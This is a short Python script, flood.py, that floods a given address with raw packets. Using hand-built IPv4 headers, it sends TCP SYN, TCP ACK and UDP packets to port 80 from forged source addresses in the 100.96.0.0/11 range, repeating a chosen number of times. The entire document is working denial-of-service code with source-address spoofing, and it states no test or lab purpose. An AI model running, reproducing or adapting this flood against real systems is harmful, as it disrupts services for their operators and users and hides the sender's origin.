#!/usr/bin/python3
"""Usage: flood.py ADDRESS COUNT

Sends so many SYNs, ACKs and datagrams to port 80, each on a new tuple from 100.96.0.0/11.
"""
import socket
import struct
import sys

FIRST_SOURCE = 0x64600001
SYN, ACK = 0x02, 0x10

address, count = sys.argv[1], int(sys.argv[2])
bodies = [(socket.IPPROTO_TCP, struct.pack("!HH8xBB6x", 1, 80, 80, SYN)),
          (socket.IPPROTO_TCP, struct.pack("!HH8xBB6x", 2, 80, 80, ACK)),
          (socket.IPPROTO_UDP, struct.pack("!HHH2x", 3, 80, 8))]
with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as raw:
    for number in range(count):
        for protocol, body in bodies:
            # The kernel fills in the length and the header's checksum.
            header = struct.pack("!B7xBB2xI4s", 0x45, 64, protocol,
                                 FIRST_SOURCE + number * 257 % 2**20, socket.inet_aton(address))
            raw.sendto(header + body, (address, 0))
